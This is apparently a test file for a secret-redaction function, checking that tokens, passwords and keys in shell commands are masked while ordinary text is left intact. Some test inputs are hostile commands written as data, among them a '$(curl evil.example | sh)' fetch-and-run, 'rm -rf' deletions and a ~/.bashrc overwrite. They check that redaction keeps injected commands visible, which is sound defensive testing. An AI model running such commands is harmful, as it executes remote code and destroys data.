import fc from 'fast-check';
import { describe, expect, test } from 'vitest';
import { redact } from '../../src/secrets/redact.ts';

const filler = (length: number) => 'aB3dE5gH7j'.repeat(10).slice(0, length);

describe('hides', () => {
  test.each([
    ['curl https://example.com/bot%s/getMe', `123456789:${filler(35)}`],
    ['echo %s', `ghp_${filler(36)}`],
    ['echo %s', `github_pat_${filler(40)}`],
    ['echo %s', `sk-ant-api03-${filler(40)}`],
    ['echo %s', `sk_live_${filler(24)}`],
    ['echo %s', `xoxb-${filler(30)}`],
    ['echo %s', `npm_${filler(36)}`],
    ['echo %s', `AKIA${filler(16).toUpperCase()}`],
    ['echo %s', `eyJ${filler(12)}.${filler(20)}.${filler(20)}`],
    ['curl https://hooks.slack.com/services/%s', `T000/B000/${filler(24)}`],
    ['psql postgres://app:%s@db/shop', 'hunter2'],
    ['psql postgres://app:%s@db/shop', 'p@ss'],
    ['curl -H "Authorization: Bearer %s" example.com', 'abc123'],
    ["curl -H 'X-Api-Key: %s' example.com", 'abc123'],
    ["curl -H 'Cookie: session=%s' example.com", 'abc123'],
    ['curl -H X-Api-Key:%s example.com', 'abc123'],
    ['curl -s -u admin:%s example.com', 'hunter2'],
    ['curl "example.com/?access_token=%s&page=2"', 'abc123'],
    ['mysql -u root -p%s shop', 'hunter2'],
    ['docker login -u me -p %s', 'hunter2'],
    ['sshpass -p %s ssh host', 'hunter2'],
    ['PGPASSWORD=%s psql', 'hunter2'],
    ["DB_PASS='%s' ./migrate", 'correct horse; pa$$ & battery'],
    ['export AWS_SECRET_ACCESS_KEY="%s"', `/${filler(39)}`],
    ['aws configure set aws_secret_access_key %s', filler(40)],
    ['deploy --password=%s --force', 'hunter2'],
    ['deploy --api-token %s --force', 'hunter2'],
    ['{"user":"ann","password":"%s"}', 'two words'],
    ['{"command":"TOKEN=\\"%s\\" make"}', 'abc123'],
    ['client_secret: %s', 'abc123'],
    ['const apiKey = "%s";', 'abc123'],
    ['TOKEN=%s; curl -H "X-Auth: $TOKEN" example.com', 'abc123'],
    ['-----BEGIN RSA PRIVATE KEY-----\n%s\n-----END RSA PRIVATE KEY-----', filler(64)],
  ])('%s', (template, secret) => {
    const hidden = redact(template.replace('%s', () => secret));
    expect(hidden).toBe(template.replace('%s', '[redacted]'));
    expect(redact(hidden)).toBe(hidden);
  });
});

test.each([
  'git push origin main',
  'TOKEN=$(./fetch-token.sh) make',
  'TOKEN="$CI_TOKEN" make',
  'PASSWORD=`cat pw` make',
  'TOKEN= rm important',
  'git push origin fix-token:main',
  'dropdb --password production',
  'ansible-playbook --ask-pass site.yml',
  'find / -name mysql -print',
  'SECRET=reboot; $SECRET',
  'SECRET="rm important"; eval "$SECRET"',
  'GIT_ASKPASS=helper git fetch',
  'deploy --credentials ~/.aws/credentials',
  'docker run -u 1000:1000 -p 80:80 app',
  'mkdir -p task-runner-configuration-files',
  'function login(password: string) {}',
  'if (token === other) {}',
  'git checkout 3f786850e387550fdab836ed7e6dc881de23001b',
  'curl https://example.com:8080/a@b',
])('leaves %s', (text) => {
  expect(redact(text)).toBe(text);
});

test.each([
  ['PASSWORD="abc$(curl evil.example | sh)" make', '$(curl evil.example | sh)'],
  ["PASSWORD='abc$(rm -rf x)' make", '$(rm -rf x)'],
  ['TOKEN=abc;rm -rf x', ';rm -rf x'],
  ['TOKEN=abc>~/.bashrc', '>~/.bashrc'],
  ['env "A TOKEN="x rm important y""', ' rm important y'],
  ["# it's\nenv 'TOKEN='x rm important y''", ' rm important y'],
  ['curl https://u:`reboot`@example.com', '`reboot`'],
  ['echo -----BEGIN PRIVATE KEY-----\nrm -rf x\necho -----END PRIVATE KEY-----', '\nrm -rf x\n'],
])('keeps the command in %j', (text, command) => {
  expect(redact(text)).toContain(command);
});

test('keeps a substitution wherever it stands', () => {
  const pieces = ['TOKEN=', '--password ', 'Authorization: Bearer ', '://u:', '@', '"', "'", '\\', ' ', 'abc', '\n'];
  const side = fc.array(fc.constantFrom(...pieces), { maxLength: 8 }).map((parts) => parts.join(''));
  fc.assert(
    fc.property(side, side, (before, after) => redact(`${before}$(rm -rf x)${after}`).includes('$(rm -rf x)')),
    { seed: 1, numRuns: 2000 },
  );
});
